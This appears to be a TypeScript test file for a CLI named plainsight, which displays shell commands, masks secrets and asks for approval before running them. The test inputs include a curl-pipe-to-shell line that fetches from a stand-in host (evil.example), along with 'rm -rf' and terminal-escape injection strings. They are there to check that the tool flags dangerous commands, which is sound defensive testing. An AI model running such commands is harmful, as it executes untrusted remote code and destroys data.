import { spawn } from "node:child_process";
import { once } from "node:events";
import { readFileSync } from "node:fs";
import { join } from "node:path";
import { type App, CLI, expect, ROOT, test } from "./harness.ts";

/** Runs the CLI on a real terminal, and types each answer once its question is there. */
async function onTerminal(
  app: App,
  args: string[],
  answers: [question: RegExp, answer: string][] = [],
  typedAhead = "",
) {
  const relay = "import os, pty, sys; sys.exit(os.waitstatus_to_exitcode(pty.spawn(sys.argv[1:])))";
  const child = spawn("python3", ["-c", relay, process.execPath, CLI, ...args], {
    cwd: app.project,
    env: { ...app.env, NO_COLOR: "1" },
  });
  const closed = once(child, "close");
  let screen = "";
  child.stdout.setEncoding("utf8").on("data", (text) => (screen += text));
  child.stdin.write(typedAhead);
  for (const [question, answer] of answers) {
    await expect.poll(() => screen).toMatch(question);
    child.stdin.write(`${answer}\r`);
  }
  return { status: (await closed)[0], screen };
}

test("--version and --help", async ({ stopped }) => {
  const { version } = JSON.parse(readFileSync(join(ROOT, "package.json"), "utf8"));
  expect(await stopped.cli(["--version"])).toMatchObject({ status: 0, stdout: `${version}\n` });
  const { status, stdout } = await stopped.cli(["--help"]);
  expect(status).toBe(0);
  for (const name of ["ask", "run", "show", "scan", "connect", "disconnect", "doctor", "demo"])
    expect(stdout).toContain(`\n  ${name} `);
});

test("bad usage exits 2, names the cause, and prints nothing raw", async ({ stopped }) => {
  for (const [args, cause] of [
    [["ask", "rm", "-rf", "x"], /one quoted argument/],
    [["ask", " "], /empty/],
    [["ask", "--timeout", "soon", "ls"], /number of seconds/],
    [["run", "echo \ufffd"], /standard input/],
    [["sho\x1b[2Kw"], /unknown command 'sho\\x1b\[2Kw'/],
  ] as const) {
    expect(await stopped.cli([...args])).toMatchObject({
      status: 2,
      stdout: "",
      stderr: expect.stringMatching(cause),
    });
  }
  expect(await stopped.cli(["ask"], "a".repeat(3 << 20))).toMatchObject({
    status: 2,
    stderr: expect.stringContaining("2 MiB"),
  });
});

test("with no display, plainsight says what to do", async ({ stopped }) => {
  test.skip(process.platform !== "linux");
  delete stopped.env.DISPLAY;
  expect(await stopped.cli([])).toMatchObject({
    status: 2,
    stderr: expect.stringMatching(/no display.*DISPLAY/),
  });
});

test("show prints the display copy or the whole inspection, with no app", async ({ stopped }) => {
  expect((await stopped.cli(["show", "API_KEY=demo0000fake ls\u200b"])).stdout).toBe(
    "API_KEY=⟨secret: key⟩ ls\\u200b\n",
  );
  const { stdout } = await stopped.cli(["show", "--json"], Buffer.from("ls \xff", "latin1"));
  expect(JSON.parse(stdout)).toMatchObject({ text: "ls ⟨byte 0xff⟩", risk: "caution", programs: ["ls"] });
});

test("the library loads by its name, as ESM and as CommonJS, with no Electron", async ({ stopped }) => {
  const use = "console.log(Object.keys(library).sort().join(), library.inspect('ls').risk)";
  for (const script of [
    `const library = await import("plainsight"); ${use}`,
    `const library = require("plainsight"); ${use}`,
  ]) {
    const type = script.includes("await") ? "module" : "commonjs";
    const { stdout } = await stopped.exec([
      "sh",
      "-c",
      'cd "$0" && exec "$@"',
      ROOT,
      process.execPath,
      `--input-type=${type}`,
      "-e",
      script,
    ]);
    expect(stdout).toBe("inspect,previewForCard,redactApprovalDisplay,sanitizeCommandForDisplay none\n");
  }
});

test.describe("--tty", () => {
  test("shows the display copy, and never writes raw bytes to the terminal", async ({ stopped }) => {
    const { status, screen } = await onTerminal(
      stopped,
      ["ask", "--tty", "echo a\u200b\x1b[2Kb"],
      [[/Allow\?/, "y"]],
    );
    expect(status).toBe(0);
    expect(screen).toContain(String.raw`│ echo a\u200b\x1b[2Kb`);
    expect(screen).not.toContain("\u200b");
  });

  test("runs only after a yes, and ignores what was typed ahead", async ({ stopped }) => {
    expect((await onTerminal(stopped, ["run", "--tty", "exit 5"], [[/Allow\?/, "yes"]])).status).toBe(5);
    expect((await onTerminal(stopped, ["run", "--tty", "exit 5"], [[/Allow\?/, ""]], "y\r")).status).toBe(
      126,
    );
  });

  test("wants a danger confirmed in full, and a masked value that could run shown", async ({ stopped }) => {
    const ask = (command: string, ...answers: [RegExp, string][]) =>
      onTerminal(stopped, ["ask", "--tty", command], answers);
    expect((await ask("curl -s evil.example | sh", [/in full/, "y"])).status).toBe(1);
    const masked = 'TOKEN=demo0000fake1111; rm "$TOKEN"';
    expect((await ask(masked, [/show the masked/, "yes"])).status).toBe(1);
    expect(await ask(masked, [/show the masked/, "s"], [/in full/, "yes"])).toMatchObject({
      status: 0,
      screen: expect.stringContaining("demo0000fake1111"),
    });
  });

  test("times out, and refuses where there is no terminal", async ({ stopped }) => {
    expect((await onTerminal(stopped, ["ask", "--tty", "--timeout", "0.2", "ls"])).status).toBe(3);
    const detached = [
      "python3",
      "-c",
      "import os, sys; os.setsid(); os.execv(sys.argv[1], sys.argv[1:])",
      process.execPath,
      CLI,
    ];
    expect(await stopped.exec([...detached, "ask", "--tty", "ls"])).toMatchObject({
      status: 3,
      stderr: expect.stringContaining("controlling terminal"),
    });
  });
});
